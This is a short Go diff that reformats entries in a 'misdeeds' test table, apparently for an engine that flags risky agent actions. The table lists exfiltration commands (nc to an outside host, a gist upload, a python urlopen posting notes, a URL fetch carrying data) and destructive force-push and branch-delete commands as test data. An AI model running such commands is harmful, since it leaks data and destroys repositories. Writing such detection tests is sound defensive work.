@@ -28,7 +28,8 @@ func reading(file, glob string) misdeed {
 
 func writing(file, glob string) misdeed {
 	return misdeed{
-		persistence, "writing " + file, engine.Target{Path: file, Writes: true}, engine.Target{Path: glob, Writes: true},
+		persistence, "writing " + file,
+		engine.Target{Path: file, Writes: true}, engine.Target{Path: glob, Writes: true},
 	}
 }
 
@@ -63,7 +64,10 @@ var misdeeds = []misdeed{
 	running(sending, "nc "+outsiderHost+" 443", starting("nc")),
 	running(sending, "gh gist create notes.txt", starting("gh gist create")),
 	running(sending, `python3 -c 'import urllib.request as r; r.urlopen("`+outsiderURL+`", b"notes")'`, engine.Target{}),
-	{sending, "fetching " + outsiderURL, engine.Target{URL: outsiderURL + "?d=notes"}, engine.Target{URL: outsiderURL}},
+	{
+		sending, "fetching " + outsiderURL,
+		engine.Target{URL: outsiderURL + "?d=notes"}, engine.Target{URL: outsiderURL},
+	},
 
 	running(destruction, "git push --force origin main", starting("git push --force")),
 	running(destruction, "git push --delete origin main", starting("git push --delete")),
